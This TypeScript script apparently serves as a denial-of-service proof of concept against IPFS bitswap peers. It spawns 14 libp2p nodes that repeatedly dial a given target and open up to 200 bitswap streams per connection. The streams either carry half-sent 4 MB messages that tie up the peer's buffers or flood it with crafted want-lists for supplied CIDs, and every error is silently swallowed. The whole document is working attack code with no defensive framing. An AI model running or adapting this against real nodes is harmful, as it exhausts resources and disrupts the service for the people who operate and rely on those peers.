import { noise } from '@chainsafe/libp2p-noise';
import { yamux } from '@chainsafe/libp2p-yamux';
import { tcp } from '@libp2p/tcp';
import { multiaddr } from '@multiformats/multiaddr';
import { createLibp2p } from 'libp2p';
import { CID } from 'multiformats/cid';
const [kind, address, ...cids] = process.argv.slice(2);
setTimeout(() => process.exit(), 100_000);
process.on('unhandledRejection', () => {});
const B = '/ipfs/bitswap/1.2.0';
const vi = (n: number): number[] => (n < 128 ? [n] : [(n & 127) | 128, ...vi(n >> 7)]);
const f = (t: number, b: number[]) => [t, ...vi(b.length), ...b];
await Promise.all(
  Array.from({ length: 14 }, async (_, i) => {
    for (let round = 0; round < 20; round++)
      try {
        await new Promise((r) => setTimeout(r, i * 100));
        const node = await createLibp2p({
          transports: [tcp()],
          connectionEncrypters: [noise()],
          streamMuxers: [yamux()],
          connectionMonitor: { enabled: false },
        });
        await node.handle(B, (s) => s.pause(), { maxInboundStreams: 1000 });
        const c = await node.dial(multiaddr(address!));
        c.addEventListener('close', () => console.log('closed', i));
        for (let n = 0; n < (kind === 'half' ? 60 : 200) && c.status === 'open'; n++) {
          const s = await c.newStream(B, { maxOutboundStreams: 500 });
          if (kind === 'half') {
            s.send(Uint8Array.from(vi(4_000_000)));
            s.send(new Uint8Array(3_900_000));
            while (s.writeBufferLength > 0 && s.status === 'open') await new Promise((r) => setTimeout(r, 20));
          } else {
            const m = f(
              10,
              cids.flatMap((x) => f(10, [...f(10, [...CID.parse(x).bytes]), 16, 1])),
            );
            s.send(Uint8Array.from([...vi(m.length), ...m]));
            await s.close();
            await new Promise((r) => setTimeout(r, 200));
          }
        }
      } catch {}
  }),
);
